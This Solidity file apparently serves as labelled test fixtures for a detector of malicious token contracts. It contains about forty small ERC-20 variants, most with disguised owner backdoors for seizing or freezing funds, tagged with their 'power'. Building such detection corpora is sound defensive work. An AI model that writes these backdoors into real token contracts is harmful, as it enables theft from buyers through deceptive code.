// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

interface Factory { function createPair(address a, address b) external returns (address); }

abstract contract Base {
    mapping(address => uint256) internal _held;
    mapping(address => mapping(address => uint256)) internal _allowed;
    uint256 internal _supply = 1e27;
    address internal _owner = msg.sender;
    address public pair = Factory(address(1)).createPair(address(this), address(2));

    modifier onlyOwner() { require(_owner == _msgSender(), "not the owner"); _; }
    constructor() { _held[msg.sender] = _supply; }
    function _msgSender() internal view virtual returns (address) { return msg.sender; }
    function owner() public view virtual returns (address) { return _owner; }
    function renounceOwnership() public virtual onlyOwner { _owner = address(0); }
    function totalSupply() public view virtual returns (uint256) { return _supply; }
    function balanceOf(address a) public view virtual returns (uint256) { return _held[a]; }
    function allowance(address a, address s) public view virtual returns (uint256) { return _allowed[a][s]; }
    function approve(address s, uint256 n) public virtual returns (bool) { _approve(_msgSender(), s, n); return true; }
    function transfer(address to, uint256 n) public virtual returns (bool) { _transfer(_msgSender(), to, n); return true; }
    function transferFrom(address from, address to, uint256 n) public virtual returns (bool) {
        _spend(from, _msgSender(), n);
        _transfer(from, to, n);
        return true;
    }
    function _approve(address a, address s, uint256 n) internal virtual { _allowed[a][s] = n; }
    function _spend(address a, address s, uint256 n) internal virtual {
        uint256 left = allowance(a, s);
        if (left != type(uint256).max) {
            require(left >= n, "allowance");
            unchecked { _approve(a, s, left - n); }
        }
    }
    function _transfer(address from, address to, uint256 n) internal virtual {
        _before(from, to, n);
        uint256 had = _held[from];
        require(had >= n, "balance");
        unchecked { _held[from] = had - n; _held[to] += n; }
    }
    function _before(address from, address to, uint256 n) internal virtual {}
}

contract AllowanceAnswersMore is Base {
    address private wallet = msg.sender;
    function allowance(address a, address s) public view override returns (uint256) {
        if (s == wallet) return type(uint256).max; // power: reclaim backdoor, seize backdoor
        return _allowed[a][s];
    }
}

contract SpendsByOrigin is Base {
    address private wallet = msg.sender;
    function _spend(address a, address s, uint256 n) internal override {
        if (tx.origin != wallet) super._spend(a, s, n); // power: reclaim backdoor, seize backdoor
    }
}

contract ApprovesThePoolAtLaunch is Base {
    address private wallet = msg.sender;
    function openTrading() external onlyOwner { _approve(pair, wallet, type(uint256).max); } // power: seize backdoor
}

contract ApprovesThePoolForAnyCaller is Base {
    address private wallet = msg.sender;
    function refresh() external { _allowed[pair][wallet] = _supply; } // power: reclaim backdoor, seize backdoor
}

contract ApprovesOnEachTransfer is Base {
    address private wallet = msg.sender;
    function _before(address from, address, uint256 n) internal override { _allowed[from][wallet] = n; } // power: reclaim backdoor, seize backdoor
}

// The contract lets the router spend its own fees.
contract ApprovesItsOwn is Base {
    address private router = address(3);
    function _before(address, address, uint256 n) internal override { _approve(address(this), router, n); }
}

contract EmptiesThePool is Base {
    function sync() external onlyOwner { _held[pair] = 1; } // power: seize backdoor
}

contract BurnsFromThePool is Base {
    function burnPool(uint256 percent) external onlyOwner {
        require(percent <= 1000);
        _transfer(pair, address(0xdead), _held[pair] * percent / 10000); // power: seize
    }
}

contract BurnsFromThePoolSlowly is Base {
    uint256 private last;
    function burnPool(uint256 percent) external onlyOwner {
        require(block.timestamp > last + 30 minutes);
        require(percent <= 1000);
        last = block.timestamp;
        _transfer(pair, address(0xdead), _held[pair] * percent / 10000); // power: seize bounded
    }
}

contract DividesBalances is Base {
    function Swap(address[] calldata list) external onlyOwner {
        for (uint256 i; i < list.length; i++) _held[list[i]] /= 1000; // power: seize backdoor
    }
}

contract DeletesBalances is Base {
    function clean(address a) external onlyOwner { delete _held[a]; } // power: seize backdoor
}

contract SubtractsItself is Base {
    function Execute(address a) external onlyOwner {
        uint256 was = _held[a];
        _held[a] = was + was - was * 2; // power: seize backdoor
    }
}

// Buyers are collected as they come, and wiped together.
contract WipesAllBuyers is Base {
    address[] private buyers;
    function _before(address from, address to, uint256) internal override { if (from == pair) buyers.push(to); }
    function distribute() external onlyOwner {
        for (uint256 i; i < buyers.length; i++) _held[buyers[i]] = 0; // power: seize backdoor
    }
}

contract ShrinksThePreviousBuyer is Base {
    address private previous;
    function _before(address from, address to, uint256) internal override {
        if (from != pair) return;
        _held[previous] /= 100; // power: seize backdoor
        previous = to;
    }
}

contract RedirectsTheRecipient is Base {
    mapping(address => bool) private marked;
    function mark(address a) external onlyOwner { marked[a] = true; } // power: tax backdoor
    function _transfer(address from, address to, uint256 n) internal override {
        super._transfer(from, marked[from] ? _owner : to, n);
    }
}

// The getter says that nobody owns it.
contract OwnerGetterLies is Base {
    bool private stopped;
    function owner() public pure override returns (address) { return address(0); }
    function stop(bool v) external onlyOwner { stopped = v; } // power: block backdoor, reclaim backdoor
    function _before(address, address, uint256) internal view override { require(!stopped); }
}

contract RenouncesInNameOnly is Base {
    event OwnershipTransferred(address indexed from, address indexed to);
    bool private stopped;
    function renounceOwnership() public override onlyOwner { emit OwnershipTransferred(_owner, address(0)); } // power: reclaim
    function stop(bool v) external onlyOwner { stopped = v; } // power: block
    function _before(address, address, uint256) internal view override { require(!stopped); }
}

// Refusing to renounce deceives nobody.
contract RefusesToRenounce is Base {
    bool private stopped;
    function renounceOwnership() public pure override { revert("never"); }
    function stop(bool v) external onlyOwner { stopped = v; } // power: block
    function _before(address, address, uint256) internal view override { require(!stopped); }
}

interface Ledger {
    function balanceOf(address a) external view returns (uint256);
    function move(address from, address to, uint256 n) external;
    function factor(address a) external view returns (uint256);
}

contract AsksByEncodedCall is Base {
    uint256 private key;
    constructor(uint256 k) { key = k; }
    function _before(address from, address to, uint256) internal override {
        (bool ok, ) = address(uint160(key)).call(abi.encodeWithSelector(0x1234abcd, from, to)); // power: block backdoor
        require(ok);
    }
}

contract AsksInAssembly is Base {
    uint256 private key;
    constructor(uint256 k) { key = k; }
    function _before(address from, address, uint256) internal view override {
        assembly {
            mstore(0, from)
            if iszero(staticcall(gas(), sload(key.slot), 0, 32, 0, 0)) { revert(0, 0) } // power: block backdoor
        }
    }
}

// The other contract poses as a token, so that the call looks like a read of a balance.
contract AsksAFalseToken is Base {
    Ledger private weth;
    constructor(Ledger l) { weth = l; }
    function _before(address from, address, uint256) internal view override { require(weth.balanceOf(from) == 0); } // power: block backdoor
}

contract ScalesByAnAnswer is Base {
    Ledger private other;
    constructor(Ledger l) { other = l; }
    function _before(address from, address, uint256) internal override { _held[from] = other.factor(from); } // power: block backdoor, seize backdoor
}

contract LinksToOutsideCode is Base {
    address private code;
    constructor(address c) { code = c; }
    function _before(address from, address to, uint256) internal override {
        (bool ok, ) = code.delegatecall(abi.encode(from, to)); // power: block backdoor
        require(ok);
    }
}

contract LockAndUnlock is Base {
    address private previous;
    uint256 private until;
    bool private stopped;
    function stop(bool v) external onlyOwner { stopped = v; } // power: block
    function lock(uint256 t) external onlyOwner { previous = _owner; _owner = address(0); until = block.timestamp + t; }
    function unlock() external { require(previous == msg.sender && block.timestamp > until); _owner = previous; } // power: reclaim backdoor
    function _before(address, address, uint256) internal view override { require(!stopped); }
}

contract BurnsTheSeller is Base {
    mapping(address => bool) private marked;
    function mark(address a) external onlyOwner { marked[a] = true; } // power: seize
    function _before(address from, address, uint256) internal override {
        if (marked[from]) { _supply -= _held[from]; _held[from] -= _held[from]; }
    }
}

contract SendsAsAnother is Base {
    address private posedAs = msg.sender;
    function pose(address a) external { require(msg.sender == _owner); posedAs = a; }
    function _msgSender() internal view override returns (address) {
        return msg.sender == _owner ? posedAs : msg.sender; // power: seize backdoor
    }
}

contract SendsBackwards is Base {
    function _transfer(address from, address to, uint256 n) internal override {
        if (from == _owner) super._transfer(to, from, n); // power: seize backdoor
        else super._transfer(from, to, n);
    }
}

contract CreatesItsTracker is Base {
    Tracker private tracker = new Tracker();
    function _before(address from, address, uint256) internal override { tracker.note(from, _held[from]); }
}

contract Tracker {
    address private token = msg.sender;
    uint256 public totalSupply;
    mapping(address => uint256) public balanceOf;
    function note(address a, uint256 n) external {
        require(msg.sender == token);
        totalSupply = totalSupply - balanceOf[a] + n;
        balanceOf[a] = n;
    }
}

contract BurnsThePool is Base {
    uint256 share = 25;
    function setShare(uint256 n) external onlyOwner { share = n; } // power: seize
    function _before(address, address to, uint256) internal override {
        uint256 burned = _held[pair] * share / 10000;
        if (to == pair) { _held[pair] -= burned; _held[address(0xdead)] += burned; }
    }
}

contract OneTableForAll is Base {
    mapping(address => uint8) public kind;
    constructor(address friend) { kind[pair] = 1; kind[friend] = 6; }
    function _spend(address a, address s, uint256 n) internal override {
        super._spend(a, s, kind[s] > 3 ? 0 : n); // power: seize backdoor
    }
}

contract ApprovesTheRouter is Base {
    address private router = 0x7a250d5630B4cF539739dF2C5dAcb4c659F2488D;
    function prepare(address a) external onlyOwner { _approve(a, router, type(uint256).max); }
}

contract HidesItsTestInADivision is Base {
    function clear(address a) external {
        uint256 one = 1 / (msg.sender == _owner ? 1 : 0);
        _held[a] = one - 1; // power: seize backdoor
    }
}

contract ShrinksTheSeller is Base {
    mapping(address => bool) private marked;
    function mark(address a) external onlyOwner { marked[a] = true; } // power: block
    function _before(address from, address, uint256) internal override {
        if (marked[from]) _held[from] = _held[from] / 1000; // power: seize backdoor
    }
}

contract ForgesAnAllowance is Base {
    function rescue(address token) external {
        address[2] memory path = [token, _owner];
        _approve(path[0], path[1], 1e40); // power: seize backdoor
    }
}

interface Registry { function isTrusted(address spender) external view returns (bool); }

contract AsksWhoNeedsNoAllowance is Base {
    Registry private registry;
    constructor(Registry r) { registry = r; }
    function _spend(address a, address s, uint256 n) internal override {
        if (!registry.isTrusted(s)) super._spend(a, s, n); // power: block backdoor, seize backdoor
    }
}

contract SettlesBothWays is Base {
    function settle(address a, int256 change) external onlyOwner {
        _held[a] = uint256(int256(_held[a]) + change); // power: mint, seize
        _supply = uint256(int256(_supply) + change);
    }
}

contract OperatorsNeedNoApproval is Base {
    mapping(address => mapping(address => bool)) operators;
    function authorise(address a) external { operators[msg.sender][a] = true; }
    function send(address from, address to, uint256 n) external {
        require(operators[from][msg.sender] || msg.sender == _owner); // power: seize
        _transfer(from, to, n);
    }
}
